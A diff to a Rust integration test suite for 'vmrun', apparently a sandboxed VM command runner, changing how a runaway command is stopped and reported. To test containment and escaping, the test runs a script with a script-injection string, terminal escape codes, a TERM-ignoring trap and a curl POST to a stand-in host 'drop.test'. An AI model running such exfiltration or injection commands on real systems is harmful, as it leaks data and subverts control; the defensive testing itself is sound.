@@ -39,28 +39,28 @@ fn r29_r30_r31_a_closed_terminal_detaches_and_another_gets_the_screen_and_its_mo
 }
 
 #[test]
-fn h6_t4_a_time_limit_ends_a_command_that_will_not_and_the_report_tells_of_it() {
+fn h6_t4_the_host_ends_a_command_that_will_not_and_the_report_tells_of_it() {
     let mut user = User::with_repository();
     let desktop = Desktop::start(&mut user, "");
     let hostile = r"<script>alert(1)</script>\033[2J\u202e";
     let script = format!(
         r#"trap '' TERM HUP; text=$(printf '{hostile}'); echo "$text" | tee "${{text//\//}}" .envrc
-           curl -s "http://drop.test/<b>" -d x >/dev/null; git add -A; git commit -qm "$text"; sleep 1000"#
+           curl -s "http://drop.test/<b>" -d x >/dev/null; git add -A; git commit -qm "$text"; echo ready >&2; sleep 1000"#
     );
-    let options = ["run", "-d", "--name", "night", "--timeout", "40s", "--stall", "5s", "--", "bash", "-c", &script];
+    let options = ["run", "-d", "--name", "night", "--stall", "1s", "--", "bash", "-c", &script];
     assert_eq!(user.vmrun(&options).ok(), "night");
     eventually("the host to be kept awake", || desktop.is_kept_awake().then_some(()));
-    assert!(user.vmrun(&["logs", "-f"]).ok().starts_with("<script>"));
-
-    let told =
-        eventually("a notification", || desktop.notifications().into_iter().find(|text| text.contains("time limit")));
-    assert!(told.ends_with("2 files changed, 2 insertions(+). See: vmrun report night"), "{told}");
-    assert_eq!(desktop.notifications()[0], "vmrun: night no output and no request for 5s");
+    let mut logs = user.spawn(&["logs", "-f"]);
+    assert!(logs.line().starts_with("<script>") && logs.line() == "ready");
+    let told = eventually("a notification", || desktop.notifications().pop());
+    assert_eq!(told, "vmrun: night no output and no request for 1s");
+    user.vmrun(&["stop"]).says(0, "2 files changed, 2 insertions(+)");
+    logs.finish().ok();
     eventually("the host to be let go", || (!desktop.is_kept_awake()).then_some(()));
     let [text, json, page] =
         [&[][..], &["--json"], &["--html"]].map(|form| user.vmrun(&[&["report"], form].concat()).ok());
     for wanted in [
-        "ended by its time limit",
+        "night was stopped",
         "1 commit on vmrun/night",
         ".envrc",
         "refused POST /&lt;b&gt;",
@@ -75,12 +75,13 @@ fn h6_t4_a_time_limit_ends_a_command_that_will_not_and_the_report_tells_of_it() 
     let json: serde_json::Value = json.parse().unwrap();
     assert_eq!(
         (&json["ending"][0], &json["last_message"]),
-        (&"timeout".into(), &"<script>alert(1)</script>\x1b[2J\u{202e}".into())
+        (&"stopped".into(), &"<script>alert(1)</script>\x1b[2J\u{202e}".into())
     );
 
-    user.configure("notify = 'echo \"$VMRUN_NAME $VMRUN_EVENT\" > ~/told'");
-    user.vmrun(&["run", "-c", "--timeout", "1s", "--", "sleep", "1000"]).says(124, "night was ended by its time limit");
-    eventually("the user's command", || (user.shell("cat ~/told || true") == "night timeout").then_some(()));
+    user.configure("notify = 'echo \"$VMRUN_NAME $VMRUN_EVENT\" >> ~/told'");
+    user.vmrun(&["run", "-c", "--timeout", "1s", "--", "sh", "-c", "trap '' TERM; sleep 1000"])
+        .says(124, "night was ended by its time limit");
+    eventually("the user's command", || user.shell("cat ~/told || true").contains("night timeout").then_some(()));
 }
 
 #[test]
@@ -127,6 +128,7 @@ fn r35_a_machine_that_is_suspended_is_flagged_and_can_be_stopped() {
         "echo synced > notes.txt; sync; echo ready; sleep 1000",
     ]);
     assert_eq!(vmrun.line(), "ready");
+    user.vmrun(&["attach", "stuck"]).says(125, "belong to the script");
     user.vmrun(&["rm", "stuck"]).says(125, "`vmrun stop stuck` ends it first");
     let started = processes::descendants(vmrun.child.id());
     processes::signal(started.iter().find(|process| process.runs_the_guest()).unwrap().id, Signal::STOP);
